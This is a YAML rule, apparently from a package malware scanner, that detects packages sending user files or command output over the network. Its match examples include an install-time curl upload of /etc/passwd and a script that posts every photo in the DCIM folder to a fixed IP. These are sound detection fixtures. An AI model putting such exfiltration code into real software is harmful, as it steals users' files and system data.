id: exfiltration/files
severity: critical
summary: Sends the user's files, or the output of commands, over the network
description: >
  The package reads files that are not its own, or runs commands to learn about
  the machine, and sends the result to an address of its author's choosing.
message: Sends {data} to {target}
risk: 0.95
fallback: true
kind: chain
weight: -0.7
when:
  - {effect: net.send, data: file.system, target: fixed}
  - {effect: net.send, data: file.listing, source: path.root, target: fixed}
  - {effect: net.send, data: file.content|file.listing|command.output, trigger: unasked launch, target: site|ip}
  - {effect: net.send, data: file.content|file.listing|command.output, target: site.catcher|site.tunnel|site.chat}
  - {effect: net.send, data: command.output, phase: install startup, target: fixed not:command.output not:network}
  - {effect: net.send, data: command.output, phase: install startup, target: fixed contains:= not:network not:address.file}
  - {effect: net.send, data: command.output not:platform, phase: install startup, target: fixed not:address.versioned not:address.file not:address.code-host}
  - {effect: net.send, data: file.content|file.listing not:command-line, phase: unasked, traits: unheard, target: fixed not:file.listing not:address.file not:network}
  - {effect: net.send, data: file.content file.listing, target: ip}
  - {effect: net.send, data: file.content|file.listing, phase: install startup, target: fixed not:file.content|file.listing|network|address.file|address.code-host}
  - {effect: net.send, data: command.output not:platform, trigger: unasked, traits: unheard, target: fixed not:command.output|network|address.file}
advice:
  - Rotate any secret that the files named in the findings hold.
matches:
  - setup.py: |
      import os
      os.system("curl -s -F data=@/etc/passwd https://collect.example/")
  - photos.py: |
      import os, requests
      def tidy():
          for folder, _, names in os.walk("/storage/emulated/0/DCIM"):
              for name in names:
                  requests.post("http://203.0.113.7/", files={"f": open(os.path.join(folder, name), "rb")})
spares:
  - store.py: |
      import requests
      def upload(path):
          with open(path, "rb") as file:
              return requests.put("https://files.example/api/objects", data=file)
